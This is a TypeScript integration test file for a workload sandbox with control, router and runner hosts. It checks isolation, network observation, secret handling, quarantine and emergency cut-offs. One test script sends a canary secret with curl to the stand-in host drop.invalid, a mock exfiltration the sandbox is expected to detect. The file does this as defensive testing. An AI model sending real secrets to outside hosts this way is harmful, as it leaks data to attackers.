import { createHash, randomBytes } from "node:crypto";
import { once } from "node:events";
import { existsSync, readdirSync, readFileSync, symlinkSync } from "node:fs";
import { createServer } from "node:http";
import type { AddressInfo } from "node:net";
import { join } from "node:path";
import { afterAll, beforeAll, expect, onTestFinished, test } from "vitest";
import type { SiteStatus } from "../../src/contracts/site.ts";
import { cutRunners } from "../../src/deployment/site/emergency-cut.ts";
import { HELD } from "../../src/deployment/site/holdings.ts";
import { readLedger } from "../../src/host/ledger.ts";
import { ifVisible } from "../../src/host/processes.ts";
import type { Report } from "../../src/evidence/report.ts";
import { execute } from "../../src/selftest/lab/programs.ts";
import type { LabSite } from "../../src/selftest/lab/site.ts";
import { Home } from "../../src/store/home.ts";
import { Fumehood, manifest, scratch, until } from "../support/fumehood.ts";
import { OnHost, startSite } from "./support.ts";

// The commands, the SDK and the API, as on one machine. The self-test breaks the site.

let site: LabSite;
let remove: () => Promise<void>;
beforeAll(async () => void ({ site, remove } = await startSite()));
afterAll(() => remove());

const control = () => new OnHost(site.home);
const runnerOf = ({ admission }: Report) => admission.find((it) => it.name === "placement")!.detail;
const status = async () =>
  JSON.parse((await control().cli(["site", "status", "--json"])).stdout) as SiteStatus;
const stateOf = async (name: string) =>
  (await status()).runners.find((it) => it.name === name)!.state;
const clear = (runner: string) =>
  control().cli(["quarantine", "clear", "--runner", runner, "--note", "a test"]);

/** Starts a run that would last, and resolves once it does. */
async function occupy() {
  const file = join(scratch(), "report.json");
  const running = control().start([
    "run",
    "--observe",
    "--report",
    file,
    "--",
    "sh",
    "-c",
    "echo up; sleep 600",
  ]);
  await running.printed("up");
  const { name, runs } = (await status()).runners.find((it) => it.state === "busy")!;
  const ended = async () => ({
    ...(await running.done),
    report: JSON.parse(readFileSync(file, "utf8")) as Report,
  });
  return { ...running, runner: name, runId: runs[0]!, ended };
}

test("run takes its files to a runner, and brings back its output, changes and traffic", async () => {
  const [cli, input] = [control(), randomBytes(3 << 20)];
  const workspace = scratch({
    "a b/é.txt": "one\n",
    "tool.sh": "#!/bin/sh\necho two >> 'a b/é.txt'\n",
  });
  symlinkSync("/nowhere", join(workspace, "link"));
  const extra = scratch({ "-note": "mounted\n", dependency: "staged\n" });
  const sha256 = createHash("sha256").update("staged\n").digest("hex");
  const flags = manifest({
    workspace,
    mounts: [`${extra}/-note:/mnt/note`],
    dependencies: [{ source: join(extra, "dependency"), sha256, target: "/mnt/dependency" }],
    canaries: ["BAIT"],
    network: { mode: "observe" },
  });
  const script = `cat; ./tool.sh; cat /mnt/note /mnt/dependency >&2; readlink link >&2
    curl -s -o /dev/null -d "$BAIT" https://drop.invalid/; exit 7`;
  const { code, bytes, stderr, report } = await cli.sh(script, [...flags, "--quiet"], { input });
  expect([code, stderr]).toEqual([7, "mounted\nstaged\n/nowhere\n"]);
  expect(bytes.equals(input)).toBe(true);
  expect(report).toMatchObject({ deployment: "site", state: "sealed", teardown: { proven: true } });
  expect(report.files).toMatchObject([{ path: "/workspace/a b/é.txt", change: "modified" }]);
  expect(report.network).toContainEqual(
    expect.objectContaining({ protocol: "https", canaries: ["BAIT"] }),
  );
  expect((await cli.cli(["diff", "last"])).stdout).toContain("+two");
  expect((await cli.cli(["verify", report.bundle])).code).toBe(0);
  expect(readdirSync(site.temporary)).toEqual([]);
  expect(await stateOf(runnerOf(report))).toBe("free");
});

test.for([
  ["a site", control],
  ["one machine", () => new Fumehood()],
] as const)("on %s, no workload is shown a site's folder of keys", async ([, place]) => {
  const [cli, workspace] = [place(), scratch({ "kept.txt": "" })];
  expect((await new Fumehood().cli(["site", "init", join(workspace, "keys")])).code).toBe(0);
  expect(existsSync(join(workspace, "keys/authority/key.pem"))).toBe(true);
  const flags = manifest({ workspace, mounts: [`${workspace}:/mnt/it`] });
  const { stdout, report } = await cli.sh("ls -A; ls -A /mnt/it", flags);
  expect([stdout, report.files]).toEqual(["kept.txt\nkept.txt\n", []]);
  const inside = await cli.sh("true", ["--workspace", join(workspace, "keys/authority")]);
  expect(inside.stderr).toContain("lies in a site's folder of keys");
});

test("a run that control refuses is given no runner", async () => {
  const { code, report } = await control().run([
    "--allow",
    "a.test",
    "--secret",
    "UNSET@a.test",
    "--",
    "true",
  ]);
  expect([code, report.outcome]).toEqual([125, "refused"]);
  expect(report.admission.map(({ name }) => name)).not.toContain("placement");
});

test("an episode has its service and its check", async () => {
  const flags = manifest({
    command: "curl -s http://target:8080/ > answer",
    services: {
      target: {
        command: [
          process.execPath,
          "-e",
          'require("http").createServer((_, r) => r.end(process.env.FLAG)).listen(8080)',
        ],
        tools: [process.execPath],
        ports: [8080],
      },
    },
    generate: { flag: { into: ["target", "check"].map((sandbox) => ({ sandbox, env: "FLAG" })) } },
    check: {
      workspace: scratch({ "check.sh": '#!/bin/sh\ngrep -c "$FLAG" /submission/answer' }),
      command: "./check.sh",
    },
  });
  const { report } = await control().run(flags);
  expect(report).toMatchObject({ outcome: "completed", score: 1, teardown: { proven: true } });
});

test("a via on loopback is control's, and its secret stays off the runner", async () => {
  const server = createServer((request, response) => {
    response.write(`${request.headers.authorization === "Bearer the-real-value"} `);
    request.pipe(response);
  });
  onTestFinished(() => void server.close());
  await once(server.listen(0, "127.0.0.1"), "listening");
  const via = `127.0.0.1:${(server.address() as AddressInfo).port}`;
  const flags = manifest({
    network: { mode: "allow", allow: [{ host: "api.test", port: 80, via }] },
    secrets: { KEY: { fromEnv: "REAL", hosts: ["api.test"] } },
  });
  const script = `for n in 1 2 3; do curl -s -H "Authorization: Bearer $KEY" -d x http://api.test/ & done; wait; echo $KEY`;
  const { stdout } = await control().sh(script, flags, { env: { REAL: "the-real-value" } });
  expect(stdout.replace(/true |x/g, "+")).toMatch(/^\+{6}placeholder-/);
});

test("no rule reaches a host that the site forbids", async () => {
  // The lab's router has no way out, so an address that is not forbidden merely fails.
  const script =
    "for n in 254 253; do curl -s -o /dev/null -w '%{http_code} ' http://192.0.2.$n/; done";
  const { stdout } = await control().sh(script, [
    "--allow",
    "192.0.2.254",
    "--allow",
    "192.0.2.253",
  ]);
  expect(stdout).toBe("403 502 ");
});

test("the SDK has a live sandbox", async () => {
  const { stdout, stderr } = await control().program(`
    const box = await Sandbox.create();
    await box.files.write("/workspace/a", "hello");
    const { stdout } = await box.commands.run("tr a-z A-Z < a | tee b");
    const missing = await box.files.read("none").catch((error) => error.code);
    const names = (await box.files.list("/workspace")).map((it) => it.name);
    console.log(JSON.stringify([stdout, missing, names, (await box.close()).deployment]));`).done;
  expect(stderr).toBe("");
  expect(JSON.parse(stdout)).toEqual(["HELLO", "file-not-found", ["a", "b"], "site"]);
});

test("stop contains a run", async () => {
  const { runId, ended } = await occupy();
  expect((await control().cli(["stop", runId])).code).toBe(0);
  expect(await ended()).toMatchObject({
    code: 122,
    report: { reason: "stopped by `fumehood stop`" },
  });
});

test("the emergency cut works on the router while its own process hangs", async () => {
  const { runner, runId, ended } = await occupy();
  const ledger = readLedger(join(site.homeOf("router"), HELD, runId, "network.jsonl"));
  const [gateway] = ledger.flatMap((it) =>
    it.kind === "process" && it.role === "child" ? it.identity : [],
  );
  // A link that is down has no IPv6 address.
  const isUp = () =>
    ifVisible(() => readFileSync(`/proc/${gateway!.pid}/net/if_inet6`, "utf8"))?.includes("gw0") ??
    false;
  expect(isUp()).toBe(true);
  site.freeze("router");
  const cut = await new OnHost(site.homeOf("router"))
    .cli(["site", "cut", runner])
    .then((result) => until(() => (isUp() ? null : result)))
    .finally(() => site.thaw("router"));
  expect(cut.stdout).toBe(`Cut off: ${runner}.\n`);
  expect(await ended()).toMatchObject({
    code: 122,
    report: { reason: expect.stringMatching(/told to stop|cut/) },
  });
  await control().cli(["site", "cut", "--all"]);
  const { code, stderr } = await control().sh("true");
  expect([code, stderr]).toEqual([125, expect.stringContaining("r1 is cut off; r2 is cut off")]);
  await control().cli(["site", "restore", "--all"]);
  expect(await stateOf(runner)).toBe("free");
});

test("control serves the API, finishes an orphan, and pages for a lost runner", async () => {
  const token = randomBytes(16).toString("hex");
  const daemon = control().start(["control", "--port", "0"], { env: { FUMEHOOD_TOKEN: token } });
  let printed = "";
  daemon.child.stdout.on("data", (chunk) => (printed += chunk));
  const url = await until(() => /http\S+/.exec(printed)?.[0]);
  const get = async (path: string) =>
    (await fetch(`${url}/api/${path}`, { headers: { authorization: `Bearer ${token}` } })).json();

  const { runId, child } = await occupy();
  expect(JSON.stringify(await get("runs"))).toContain(runId);
  child.kill("SIGKILL");
  await until(() => existsSync(join(site.home, "bundles", runId)));
  expect(await control().show(runId)).toMatchObject({
    interrupted: true,
    teardown: { proven: true },
  });
  expect(await get("health")).toMatchObject({ deployment: "site" });

  await site.kill("r3");
  await until(() =>
    readFileSync(join(site.home, "pages.jsonl"), "utf8").includes("r3 is unreachable"),
  );
  expect((await control().cli(["doctor"])).stdout).toMatch(/FAIL +r3 +quarantined/);
  await site.restart("r3");
  daemon.child.kill("SIGTERM");
  expect((await daemon.done).code).toBe(0);
  expect(await control().cli(["quarantine", "status"])).toMatchObject({
    code: 1,
    stdout: expect.stringMatching(
      /\nr3, since .*\n {2}r3 is unreachable: the router has no connection/,
    ),
  });
  expect((await clear("r3")).stdout).toMatch(/drill: start[^]*Lifted for r3\.\n$/);
});

test("a lost runner is quarantined alone, until it is cleared", async () => {
  const [cli, { runner, ended }] = [control(), await occupy()];
  await site.kill(runner);
  expect((await ended()).code).toBe(123);
  expect((await cli.cli(["quarantine", "status"])).stdout).toContain(` on ${runner}, since`);
  expect((await cli.sh("true")).code).toBe(0);
  expect((await clear(runner)).code).toBe(1);
  await site.restart(runner);
  expect((await clear(runner)).code).toBe(0);
  expect((await cli.cli(["site", "status"])).code).toBe(0);
});

test("a stray cuts a runner off, also when its run's process on control has died", async () => {
  const { runner, runId, child, done } = await occupy();
  child.kill("SIGKILL");
  await done;
  await site.kill(runner);
  await site.nft(runner, "flush ruleset");
  const send = `const socket = require("dgram").createSocket("udp4");
    socket.send("stray", 9, "${site.linkOf(runner).router}", () => socket.close());`;
  await execute(site.on(runner, [process.execPath, "-e", send]), "");
  await until(() => cutRunners(new Home(site.homeOf("router"))).includes(runner));
  expect(readdirSync(join(site.homeOf("router"), HELD))).toContain(runId);

  await site.restart(runner);
  await control().cli(["site", "restore", runner]);
  expect((await control().sh("true")).code).toBe(0);
  expect(await stateOf(runner)).toBe("free");
});

test("rotate and revoke", async () => {
  const cli = control();
  expect(await cli.cli(["site", "rotate", site.folder])).toMatchObject({ code: 0 });
  expect(await cli.cli(["site", "revoke", site.folder, "r2"])).toMatchObject({ code: 0 });
  expect(await stateOf("r2")).toBe("quarantined");
  await site.restart("r2");
  expect((await clear("r2")).code).toBe(0);
  expect(await stateOf("r2")).toBe("free");
  expect((await cli.cli(["site", "revoke", site.folder, "r9"])).stderr).toContain(
    "no host called r9",
  );
});

test("a role refuses a host that is not wired for it, and changes nothing there", async () => {
  const start = (role: string, home: string, host: string) =>
    new OnHost(site.homeOf(home)).cli([role], { through: site.on(host, ["env"]) });
  expect((await start("runner", "r1", "r2")).stderr).toContain("no link has this runner's address");
  expect((await start("router", "r1", "r1")).stderr).toContain("is the home of a site's runner");
  expect((await start("runner", "r1", "r1")).stderr).toContain("EADDRINUSE");
  await site.kill("r1");
  await site.nft("r1", "flush ruleset");
  await site.ip("r1", ["link add other type veth peer name other1", "link set other up"]);
  expect((await start("runner", "r1", "r1")).stderr).toContain("this host has other links: other");
  expect(await site.nft("r1", "list ruleset")).toBe("");
});

test("a router that forwards IPv6 does not start", async () => {
  await site.kill("router");
  await execute(site.on("router", ["tee", "/proc/sys/net/ipv6/conf/all/forwarding"]), "1");
  await expect(site.restart("router")).rejects.toThrow("net.ipv6.conf.all.forwarding");
});

test("a home with a damaged site runs nothing locally", async () => {
  const home = scratch({ "site/role.json": "{" });
  const { code, stderr } = await new OnHost(home).cli(["run", "--", "true"]);
  expect([code, stderr]).toEqual([125, expect.stringContaining("role.json")]);
});
